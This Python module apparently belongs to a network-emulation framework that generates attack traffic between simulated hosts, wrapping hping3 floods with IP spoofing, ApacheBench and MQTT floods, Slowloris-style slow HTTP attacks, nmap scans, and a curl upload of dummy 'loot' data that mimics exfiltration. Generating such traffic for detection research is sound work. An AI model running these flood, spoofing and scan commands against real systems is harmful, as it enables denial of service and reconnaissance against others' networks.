"""Attacks by the programs that attackers use."""

import tempfile
from collections.abc import Sequence

from scenarios.traffic import services
from scenarios.traffic.recipe import CURL, Endpoint, recipe, run
from topologies.nodes import Host

HPING_MODES = {"syn": ["-S"], "ack": ["-A"], "udp": ["--udp"], "icmp": ["--icmp"]}
SLOW_MODES = {"headers": "-H", "body": "-B", "read": "-X"}
TIME_LIMIT_S = 120


@recipe
def hping(
    source: Host,
    target: Endpoint,
    kind: str,
    *,
    rate: float,
    count: int,
    port: int = services.HTTP,
    payload: int = 0,
    one_flow: bool = False,
    posing_as: Endpoint | None = None,
) -> None:
    """IPv4 only. A payload above the MTU leaves in fragments."""
    run(
        *("hping3", "-n", "-q", *HPING_MODES[kind], "-c", count, "-i", f"u{round(1e6 / rate)}"),
        *("-p", port, "-d", payload, *(["--keep"] if one_flow else [])),
        *(["--spoof", posing_as] if posing_as else []),
        target,
        seconds=count / rate * 2 + 0.5,
    )


@recipe
def http_flood(
    source: Host, target: Endpoint, *, seconds: int, connections: int, keep_alive: bool = False
) -> None:
    run(
        *("ab", "-q", "-r", "-t", seconds, "-n", 1_000_000, "-c", connections),
        *(["-k"] if keep_alive else []),
        target.url(services.HTTP),
        seconds=seconds + 1,
    )


@recipe
def mqtt_flood(source: Host, target: Endpoint, *, count: int, payload: int, qos: int) -> None:
    run(
        *("mosquitto_pub", "-h", target, "-t", "home/temp", "-m", "x" * payload, "-q", qos),
        *("--repeat", count, "--nodelay"),
        seconds=TIME_LIMIT_S,
    )


@recipe
def slow_http(
    source: Host,
    target: Endpoint,
    mode: str = "headers",
    *,
    seconds: int,
    connections: int = 300,
    rate: int = 100,
    interval_s: int = 3,
) -> None:
    """Slowloris and its kin: open many connections, and keep each one barely alive."""
    run(
        *("slowhttptest", SLOW_MODES[mode], "-c", connections, "-r", rate, "-l", seconds),
        *("-i", interval_s, "-n", interval_s, "-v", 0),
        *("-u", target.url(services.HTTP, "medium" if mode == "read" else "")),
        seconds=seconds + 1,
    )


@recipe
def scan(
    source: Host,
    targets: Sequence[Endpoint],
    technique: str = "-sS",
    *,
    rate: int,
    ports: str = "1-1000",
    seconds: float = TIME_LIMIT_S,
) -> None:
    """An nmap scan of ports, or with `-PE` or `-PS`, a sweep for hosts."""
    sweep = technique.startswith("-P")
    run(
        *("nmap", "-n", technique, *(["-sn"] if sweep else ["-Pn", "-p", ports])),
        *("--min-rate", rate, "--max-rate", rate, "--max-retries", 1),
        *(["-6"] if targets[0].version == 6 else []),
        *targets,
        seconds=seconds,
    )


@recipe
def exfiltrate(source: Host, target: Endpoint, *, megabytes: int, megabits_s: int) -> None:
    with tempfile.NamedTemporaryFile(dir="/run") as loot:
        loot.truncate(megabytes << 20)
        run(
            *(*CURL, "-H", "Expect:", "-T", loot.name),
            *("--limit-rate", megabits_s * 125_000, target.url(services.UPLOAD)),
            seconds=megabytes * 8 / megabits_s + 1,
        )
